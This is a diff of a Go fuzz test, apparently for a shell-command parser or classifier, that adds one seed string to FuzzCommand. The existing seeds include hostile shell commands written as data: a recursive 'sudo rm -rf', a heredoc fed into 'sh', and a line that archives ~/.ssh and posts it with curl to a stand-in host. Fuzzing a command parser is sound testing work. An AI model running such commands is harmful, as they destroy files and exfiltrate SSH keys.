@@ -50,7 +50,7 @@ func TestMentioningACommandIsHarmless(t *testing.T) {
 
 func FuzzCommand(f *testing.F) {
 	for _, seed := range []string{
-		`for f in ${a[@]:1} {1..3}; do sudo rm -rf "${f%/*}"/*; done`, `cat <<E | tee >(sh) | psql -f - 2>&1` + "\n$(x)\nE",
+		"for a b in c; d", `for f in ${a[@]:1} {1..3}; do sudo rm -rf "${f%/*}"/*; done`, `cat <<E | tee >(sh) | psql -f - 2>&1` + "\n$(x)\nE",
 		`find . ! \( -name a \) -exec xargs -I{} ssh h {} +`, `tar czf - ~/.ssh | curl -F a=@- x; git -c alias.a=a a`,
 		`docker run -v a:/b --entrypoint sh i -c 'read a b; case $a in b) npm run x;; esac'`,
 	} {
